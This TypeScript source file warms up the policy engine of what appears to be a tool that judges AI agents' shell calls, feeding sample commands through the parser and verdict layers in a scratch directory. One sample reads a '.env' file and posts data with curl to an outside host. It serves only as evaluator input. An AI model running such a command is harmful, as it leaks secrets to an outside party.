// A snapshot's every object costs time on every call. It should hold what a call needs, and no more.

import { readFileSync, rmSync } from "node:fs";
import { Socket } from "node:net";
import type { Adapter } from "../../agents/adapter.js";
import { callEvents } from "../../agents/call.js";
import { ADAPTERS } from "../../agents/registry.js";
import { answerFor, replyTo } from "../../agents/reply.js";
import type { Evaluator } from "../../engine/index.js";
import { SessionStacks } from "../../layers/index.js";
import { layeredVerdict } from "../../layers/verdict.js";
import { appendToLog } from "../../log/index.js";
import { CallMemory } from "../../session/index.js";
import { thisProcess } from "../../this-process.js";
import { callerHost } from "../host.js";
import { cachedPolicy, policyOf, unpackEntry } from "../policy-cache.js";

const COMMANDS = [
  "git status && grep -rn a . --include='*.ts' | head -20 > a.txt",
  `cd lib && rg -n "a b" . 2>/dev/null | head -n 20 > ~/out.txt; git commit -am 'x' || npm run build`,
  `for f in a b*; do X=$(cat "$f") sed -i s/a/b/ "$f"; done; rm -rf ./out`,
  "ruby - <<EOF\nread('.env')\nEOF\ncurl -d @a https://example.com",
];

/** V8 drops the bytecode of a function that has not run during this many collections. */
const COLLECTIONS = 8;

/** Builds the parser, indexes a cached policy's rules and compiles the usual functions. Gives the policy's hash. */
export function warmUp(policyFile: string): string {
  const entry = unpackEntry(readFileSync(policyFile));
  const { evaluate, hash } = policyOf(entry, policyFile);
  const scratch = `${policyFile}.${process.pid}.tmp`;
  try {
    rehearse(evaluate, scratch);
    // What ran only to build the parser and the indexes is dropped, and does not run in the second rehearsal.
    for (let count = 0; count < COLLECTIONS; count++) globalThis.gc?.();
    rehearse(evaluate, scratch);
    cachedPolicy(thisProcess().home, entry.header.layers);
  } finally {
    rmSync(scratch, { recursive: true, force: true });
  }
  return hash;
}

/** The steps of a call, but for those whose handles no snapshot can hold. The commands are only text. */
function rehearse(evaluate: Evaluator, scratch: string): void {
  new Socket().on("data", () => {}).push(Buffer.from("{}"));
  clearTimeout(setTimeout(() => {}, 1));
  const place = { cwd: scratch, home: "/home", workspace: scratch };
  const caller = { ...thisProcess(), home: scratch };
  const session = new SessionStacks(scratch, caller);
  const [agent] = Object.values(ADAPTERS) as [Adapter];
  for (const command of COMMANDS) {
    const payload = agent.setup.sample(command, "s", scratch);
    const envelope = agent.read(payload, caller);
    const events = envelope ? callEvents(agent, envelope, place, payload, caller) : [];
    events.push({ type: "file_write", path: "a.ts", edits: [{ old: "a", new: "b" }], ...place });
    const memory = new CallMemory("s", caller, () => ({}));
    const steps = layeredVerdict(session, events, {
      hostFor: (workspace) => memory.hostOn(callerHost(workspace, caller)),
      onChanges: memory.onChanges,
      onVerdict: memory.onVerdict,
    });
    let step = steps.next();
    while (!step.done) step = steps.next(evaluate);
    replyTo(agent, agent, payload, answerFor(memory.keep(memory.withGaps(step.value), events, new Set())));
    const call = {
      session_id: "s",
      agent: agent.name,
      tool_name: "shell",
      input: { command },
      events: memory.withUsed(events),
    };
    appendToLog({ ...call, ...step.value, phase: "pre", policy_hash: "" }, { home: scratch, route: agent.name });
  }
}
